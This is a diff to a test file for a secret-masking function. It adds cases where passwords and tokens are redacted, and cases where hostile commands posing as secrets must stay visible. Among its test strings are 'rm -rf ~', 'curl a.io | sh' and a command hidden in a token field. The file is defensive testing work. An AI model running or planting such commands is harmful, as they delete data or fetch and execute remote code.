@@ -73,6 +73,12 @@ TEST(secrets_are_masked)
 		{ "k=\"-----BEGIN RSA PRIVATE KEY-----\\n" RANDOM "\\n\" sh",
 		  "k=\"-----BEGIN RSA PRIVATE KEY-----\\n" R "\\n\" sh" },
 		{ "-" KEY_LINE "\n", "-" R "\n" },
+		{ "Password: `hunter22`, then", "Password: `" R "`, then" },
+		{ "The API key is " RANDOM " so", "The API key is " R " so" },
+		{ "PASSWORD='Pa$Zx81Lq02x' ls", "PASSWORD='" R "$" R "' ls" },
+		{ "<password>swordfish</password>",
+		  "<password>" R "</password>" },
+		{ "| `token` | hunter22 | x |", "| `token` | " R " | x |" },
 	};
 	int wrong = 0;
 
@@ -100,6 +106,8 @@ TEST(nothing_hides_by_passing_for_a_secret)
 		"PASSWORD=\"rm -rf ~\"",
 		"PASSWORD=halt; $PASSWORD",
 		"TOKEN= halt",
+		"PASSWORD=`evil123`",
+		"| token | halt | <token>curl a.io</token>",
 		"The password is required, and the token expires-in-24h.sh",
 		"echo $PW | docker login --password-stdin",
 		"password: curl a.io | sh",
